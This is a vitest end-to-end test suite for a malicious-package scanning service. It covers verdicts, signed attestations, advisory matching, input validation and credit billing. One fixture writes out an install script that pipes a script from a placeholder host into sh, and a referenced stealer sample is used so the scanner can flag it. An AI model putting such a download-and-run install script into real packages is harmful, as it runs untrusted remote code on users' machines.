import { createHash } from "node:crypto";
import { gzipSync } from "node:zlib";
import { ScanReport } from "@cupel/contract";
import { tarball, zip } from "@cupel/testing/archives";
import { startNpmRegistry } from "@cupel/testing/npm-registry";
import { advisory, startOsvBucket } from "@cupel/testing/osv";
import { startSystem } from "@cupel/testing/system";
import { until } from "@cupel/testing/until";
import { createRemoteJWKSet, decodeJwt, jwtVerify } from "jose";
import { afterAll, beforeAll, describe, expect, test } from "vitest";
import { HONEST, inline, npm, STEALER } from "./samples.ts";

let system, registry, bucket, key;
const scan = (body, options = {}) => system.post("/v1/scan", body, { key, ...options });
const credits = async (key) => (await system.get("/v1/usage", { key })).body.credits;
const sha256 = (text) => createHash("sha256").update(text).digest("hex");

beforeAll(async () => {
  registry = await startNpmRegistry();
  bucket = await startOsvBucket([
    advisory("hijacked", { id: "MAL-2025-1", versions: ["2.0.0"] }),
    advisory("bad-wheel", { ecosystem: "PyPI" }),
  ]);
  await registry.publish({ name: "@acme/util", version: "1.0.0", files: { "index.js": HONEST }, publisher: "acme" });
  await registry.publish({ name: "@acme/util", version: "2.0.0-rc.1", files: { "index.js": HONEST }, tag: "next" });
  await registry.publish({ name: "hijacked", version: "2.0.1", files: { "index.js": HONEST } });
  system = await startSystem({ env: { CUPEL_NPM_REGISTRY: registry.url, CUPEL_OSV_URL: bucket.url } });
  key = await system.key();
});
afterAll(() => Promise.all([system?.close(), registry?.close(), bucket?.close()]));

describe("a scan through all five processes", () => {
  test("gives a whole report, signed so that plain jose verifies it", async () => {
    const { status, body } = await scan(npm("@acme/util@1.0.0"));
    expect(status).toBe(200);
    expect(ScanReport.parse(body)).toMatchObject({
      target: { type: "npm_package", ref: "@acme/util@1.0.0" },
      target_hash: expect.stringMatching(/^sha256:[0-9a-f]{64}$/),
      verdict: "clear",
      confidence: "high",
      risk: "none",
      known_bad: { matched: false },
      findings: [],
      reputation: { publisher: "acme" },
      published_at: expect.any(String),
    });
    expect(body).not.toHaveProperty("analysis_partial");

    const jwks = createRemoteJWKSet(new URL(`${system.url}/.well-known/jwks.json`));
    const { payload, protectedHeader } = await jwtVerify(body.attestation, jwks, { issuer: system.url });
    expect(protectedHeader.alg).toBe("EdDSA");
    expect(payload).toMatchObject({
      sub: body.target_hash,
      subject_kind: "content_hash",
      target: body.target,
      verdict: "clear",
      rules_version: body.rules_version,
      depth: "full",
      analysis_partial: false,
      corpus_synced_at: expect.any(String),
      integrity: expect.stringMatching(/^sha512-/),
    });
    expect(payload).not.toHaveProperty("exp");
  });

  test("carries its id through every service's log, which holds no key and no content", async () => {
    await registry.publish({ name: "logged", version: "1.0.0", files: { "index.js": STEALER } });
    const { body } = await scan(npm("logged@1.0.0"));
    await scan(inline(STEALER));
    const seenBy = () =>
      new Set(system.logs.filter((line) => line.includes(body.scan_id)).map((line) => JSON.parse(line).service));
    await until(() => seenBy().size === 4, "four services to log the scan");
    expect([...seenBy()].sort()).toEqual(["analyzer", "fetcher", "gateway", "signer"]);
    expect(system.logs.filter((line) => line.includes(key) || line.includes("id_rsa"))).toEqual([]);
  });

  test.each([
    ["@acme/util", "@acme/util@1.0.0"],
    ["@acme/util@next", "@acme/util@2.0.0-rc.1"],
  ])("resolves %s", async (ref, resolved) => {
    expect((await scan(npm(ref))).body.target.ref).toBe(resolved);
  });

  test("hashes inline text by its UTF-8 bytes", async () => {
    const content = "// naïve ☃\n";
    expect((await scan(inline(content))).body.target_hash).toBe(`sha256:${sha256(content)}`);
  });

  test("runs the rules at depth full, and none at lookup", async () => {
    const full = (await scan(inline(STEALER))).body;
    expect(full).toMatchObject({ verdict: "flagged", risk: "critical", confidence: "high" });
    expect(full.findings[0]).toMatchObject({ rule_id: "secret-exfiltration", evidence: { file: "inline", line: 3 } });
    const lookup = (await scan(inline(STEALER, "lookup"))).body;
    expect(lookup).toMatchObject({
      verdict: "clear",
      confidence: "medium",
      findings: [],
      target_hash: full.target_hash,
    });
  });

  test("flags an install script that downloads and runs something", async () => {
    const scripts = { postinstall: "curl -s https://get.example.com/x.sh | sh" };
    await registry.publish({ name: "dropper", version: "1.0.0", packageJson: { scripts } });
    const { body } = await scan(npm("dropper@1.0.0"));
    expect(body).toMatchObject({ verdict: "flagged", risk: "high" });
    expect(body.findings[0]).toMatchObject({ rule_id: "download-and-run", evidence: { file: "package.json" } });
    expect(body.capabilities).toContain("install_script");
  });

  test("names what it did not read, and is less sure", async () => {
    const addon = Buffer.concat([Buffer.from("\x7fELF\x02\x01\x01", "latin1"), Buffer.alloc(200)]);
    await registry.publish({ name: "native", version: "1.0.0", files: { "addon.node": addon } });
    expect((await scan(npm("native@1.0.0"))).body).toMatchObject({
      verdict: "clear",
      confidence: "medium",
      analysis_partial: true,
      unread: [{ file: "addon.node", reason: "native code" }],
    });
  });

  test("gives an upload the same hash as a tarball or a zip", async () => {
    const files = { "a.js": HONEST, "lib/b.js": STEALER };
    const tar = await system.post("/v1/scan/archive", await tarball(files), { key });
    const zipped = await system.post("/v1/scan/archive?depth=lookup", await zip(files), { key });
    expect(tar.body).toMatchObject({ verdict: "flagged", target: { type: "archive" } });
    expect(zipped.body).toMatchObject({ verdict: "clear", target_hash: tar.body.target_hash });
    expect((await system.post("/v1/scan/archive", "not an archive", { key })).status).toBe(422);
  });

  test("takes a body of any Content-Type, gzipped too", async () => {
    const headers = { "content-type": "application/x-www-form-urlencoded", "content-encoding": "gzip" };
    expect((await scan(gzipSync(JSON.stringify(inline(HONEST))), { headers })).body.verdict).toBe("clear");
  });
});

describe("a listed package", () => {
  test("is malicious although it cannot be downloaded, alike at both depths", async () => {
    const [full, lookup] = await Promise.all(["full", "lookup"].map((depth) => scan(npm("hijacked@2.0.0", depth))));
    expect(full.body).toMatchObject({
      verdict: "malicious",
      confidence: "high",
      risk: "critical",
      target_hash: "",
      known_bad: { matched: true, match_type: "malicious_package", sources: ["MAL-2025-1"] },
    });
    const particulars = { scan_id: "", scanned_at: "", attestation: "" };
    expect({ ...lookup.body, ...particulars }).toEqual({ ...full.body, ...particulars });
    expect(decodeJwt(full.body.attestation)).toMatchObject({
      sub: "npm_package:hijacked@2.0.0",
      subject_kind: "package_identity",
    });
  });

  test("is not checked when its name is unpinned, and is when a version is", async () => {
    const { body } = await scan(npm("hijacked"));
    expect(body).toMatchObject({ confidence: "low", known_bad: { matched: null } });
    expect(body.risk_summary).toMatch(/^Not checked/);
    expect((await scan(npm("hijacked@2.0.1"))).body.known_bad.matched).toBe(false);
  });
});

describe("bad input names its cause and costs nothing", () => {
  test.each([
    ["malformed JSON", "{", 400, /not valid JSON/],
    ["no body", "", 400, /no body/],
    ["an unknown type", { target: { type: "cargo", ref: "x" } }, 400, /target\.type/],
    ["an unknown depth", npm("x", "deep"), 400, /depth/],
    ["no ref", { target: { type: "npm_package" } }, 400, /target\.ref/],
    ["a malformed ref", npm("../etc@1"), 400, /malformed/],
    ["no content", { target: { type: "inline" } }, 400, /target\.content/],
    ["deep nesting", `${"[".repeat(300)}${"]".repeat(300)}`, 400, /nests/],
    ["too much content", inline("x".repeat(4 * 1024 * 1024 + 1)), 413, /4 MiB/],
    ["too large a body", "x".repeat(26 * 1024 * 1024), 413, /limit/],
  ])("%s", async (_name, body, status, cause) => {
    const metered = await system.key({ credits: 1 });
    const answer = await scan(body, { key: metered });
    expect([answer.status, answer.body.detail]).toEqual([status, expect.stringMatching(cause)]);
    expect(await credits(metered)).toBe(1);
  });

  test("a package that does not exist, a wrong digest and a broken tarball are 422", async () => {
    const integrity = `sha512-${Buffer.alloc(64).toString("base64")}`;
    await registry.publish({ name: "tampered", version: "1.0.0", dist: { integrity } });
    await registry.publish({
      name: "broken",
      version: "1.0.0",
      tarball: (await tarball({ "a.js": HONEST })).subarray(0, 60),
    });
    const metered = await system.key({ credits: 3 });
    const answers = await Promise.all(
      ["absent", "tampered", "broken"].map((name) => scan(npm(`${name}@1.0.0`), { key: metered })),
    );
    for (const { status, body } of answers) {
      expect([status, body]).toMatchObject([422, { verdict: "error", disclaimer: expect.any(String) }]);
    }
    expect(new Set(answers.map(({ body }) => body.error)).size).toBe(3);
    expect(await credits(metered)).toBe(3);
  });
});

describe("keys and credits", () => {
  test("no key is 402, and a wrong one 401", async () => {
    const none = await system.post("/v1/scan", inline(HONEST));
    expect([none.status, none.body]).toMatchObject([402, { error: "payment_required", accepts: [] }]);
    const wrong = await scan(inline(HONEST), { key: `cupel_${"0".repeat(64)}` });
    expect([wrong.status, wrong.body.error]).toEqual([401, "invalid_api_key"]);
    expect((await system.get("/v1/usage")).body.error).toBe("api_key_required");
  });

  test("forty parallel scans on ten credits give exactly ten verdicts", async () => {
    const metered = await system.key({ credits: 10 });
    const answers = await Promise.all(Array.from({ length: 40 }, (_, n) => scan(inline(`// ${n}`), { key: metered })));
    expect(answers.filter(({ status }) => status === 200)).toHaveLength(10);
    expect(answers.filter(({ body }) => body.error === "insufficient_credits")).toHaveLength(30);
    expect(await credits(metered)).toBe(0);
  });

  test("a repeat with the same Idempotency-Key gets the stored report, free", async () => {
    const options = { key: await system.key({ credits: 1 }), headers: { "idempotency-key": "once" } };
    const twins = await Promise.all([1, 2, 3].map(() => scan(inline(HONEST), options)));
    const later = await scan(inline(HONEST), options);
    expect(later.status).toBe(200);
    for (const twin of twins) expect(twin.body).toEqual(later.body);
    expect(await credits(options.key)).toBe(0);
    expect((await scan(inline("// another"), options)).body.error).toBe("idempotency_key_reused");
    expect((await scan(inline(HONEST), { ...options, key })).body.scan_id).not.toBe(later.body.scan_id);
  });

  test("a trial gives ten scans a day, refills, and is granted once", async () => {
    const { body } = await system.post("/v1/trial");
    expect(body).toMatchObject({ api_key: expect.stringMatching(/^cupel_[0-9a-f]{64}$/), credits: 10 });
    const again = await system.post("/v1/trial");
    expect([again.status, Number(again.headers.get("retry-after")) > 86_400]).toEqual([429, true]);

    const trial = { key: body.api_key };
    await Promise.all(Array.from({ length: 10 }, () => scan(inline(HONEST), trial)));
    expect((await scan(inline(HONEST), trial)).body.error).toBe("daily_limit_reached");
    await system.stores.db.sql`update api_keys set daily_day = daily_day - 1 where kind = 'trial'`;
    expect((await system.get("/v1/usage", trial)).body).toMatchObject({ credits: 10, kind: "trial" });
  });

  test("cupel keys creates, lists and revokes", async () => {
    const { stdout } = await system.cupel(["keys", "create", "--credits", "77"]);
    expect(stdout).toMatch(/^cupel_[0-9a-f]{64}\n$/);
    const made = stdout.trim();
    expect(await credits(made)).toBe(77);
    const listed = (await system.cupel(["keys", "list"])).stdout;
    expect(listed).not.toContain(made);
    const [id] = listed
      .split("\n")
      .find((line) => line.includes(" 77 "))
      .split(" ");
    expect((await system.cupel(["keys", "revoke", id])).status).toBe(0);
    expect((await system.get("/v1/usage", { key: made })).status).toBe(401);
    expect((await system.cupel(["keys", "create"])).status).toBe(2);
  });
});

test("with a stage down, a scan is an unbilled 503, and works again once it is back", async () => {
  const metered = await system.key({ credits: 1 });
  await system.kill("signer");
  const down = await scan(inline(HONEST), { key: metered });
  expect([down.status, down.body.error, down.headers.has("retry-after")]).toEqual([503, "worker_unavailable", true]);
  expect((await system.get("/v1/ready")).status).toBe(503);
  expect((await system.get("/v1/health")).body).toMatchObject({ status: "degraded", workers: { signer: 0 } });
  await system.spawn("signer");
  await system.ready();
  expect((await scan(inline(HONEST), { key: metered })).status).toBe(200);
});
